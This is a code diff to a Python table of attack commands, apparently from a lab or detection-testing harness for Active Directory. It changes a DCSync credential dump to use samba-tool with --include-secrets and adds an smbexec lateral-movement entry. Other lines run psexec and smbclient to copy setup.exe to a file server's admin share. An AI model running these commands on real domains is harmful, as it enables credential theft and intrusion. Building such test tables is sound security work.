@@ -144,7 +144,8 @@ ATTACKS = {
     ),
     "dcsync": (
         "credential_attack",
-        f"{_IMPACKET}/secretsdump.py -just-dc-user {next(iter(SERVICES))} {_ADMIN}@{_DC}",
+        f"samba-tool drs clone-dc-database {DOMAIN} --server {_DC} -U ops%{PASSWORD} "
+        "--targetdir copy --include-secrets",
     ),
     "save-hives": (
         "credential_attack",
@@ -155,6 +156,7 @@ ATTACKS = {
         f"{_PROGRAM}; {_IMPACKET}/psexec.py -file setup.exe {_ADMIN}@{_FILES}",
     ),
     "smbexec": ("lateral_movement", f"{_IMPACKET}/smbexec.py {_ADMIN}@{_FILES}"),
+    "encrypted": ("lateral_movement", f"{_IMPACKET}/smbexec.py {_ADMIN}@{ADDRESSES['dc2']}"),
     "copy-program": (
         "lateral_movement",
         f"{_PROGRAM}; smbclient -U ops%{PASSWORD} '//{_FILES}/C$' -c 'put setup.exe Windows/a.dat'",
